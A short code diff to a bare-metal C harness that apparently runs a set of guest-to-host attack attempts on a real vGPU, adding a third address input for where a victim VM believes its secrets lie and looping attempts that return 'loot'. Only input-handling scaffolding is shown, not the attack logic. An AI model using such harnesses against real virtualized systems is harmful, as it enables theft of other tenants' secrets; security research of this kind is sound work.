@@ -1,6 +1,7 @@
 /*
- * Makes every attempt of guest/bare/gpu/ on a real vGPU. It first reads two hexadecimal numbers
- * from the console: the graphics address of the victim's secrets, and a host address of its RAM.
+ * Makes every attempt of guest/bare/gpu/ on a real vGPU. It first reads three hexadecimal numbers
+ * from the console: where the victim's secrets are in the real aperture, where the victim believes
+ * them to be, and a host address of its RAM.
  */
 #include "arch/x86/apic_registers.h"
 #include "drivers/pci_registers.h"
@@ -113,8 +114,9 @@ void bare_main(void)
 	bare_print("target? ");
 
 	uint32_t page = (uint32_t)read_number();
+	uint32_t victims_page = (uint32_t)read_number();
 
-	bare_check(attempts_prepare(page, read_number()));
+	bare_check(attempts_prepare(page, victims_page, read_number()));
 	for (; (attempt = attempt_at(count)); count++) {
 		uint32_t loot = attempt_make(attempt);
 
